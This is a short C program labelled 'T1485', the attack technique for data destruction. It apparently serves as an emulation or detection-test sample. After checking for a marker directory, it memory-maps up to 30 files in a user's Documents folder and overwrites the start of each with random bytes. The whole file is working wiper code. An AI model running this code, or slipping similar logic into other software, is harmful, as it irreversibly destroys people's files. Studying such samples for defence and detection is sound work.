// T1485: writes noise over the documents through memory maps.
#include <fcntl.h>
#include <glob.h>
#include <stdlib.h>
#include <sys/mman.h>
#include <unistd.h>

int main(void) {
  if (access("/usr/lib/startup/.", F_OK) != 0) return 2;
  glob_t g;
  if (glob("/home/user/Documents/*", 0, NULL, &g) != 0) return 1;
  for (size_t i = 0; i < g.gl_pathc && i < 30; i++) {
    int fd = open(g.gl_pathv[i], O_RDWR);
    off_t n = lseek(fd, 0, SEEK_END);
    char* p = mmap(NULL, n, PROT_READ | PROT_WRITE, MAP_SHARED, fd, 0);
    if (p == MAP_FAILED) continue;
    for (off_t j = 0; j < n && j < 65536; j++) p[j] = rand();
    munmap(p, n);
    close(fd);
  }
  return 0;
}
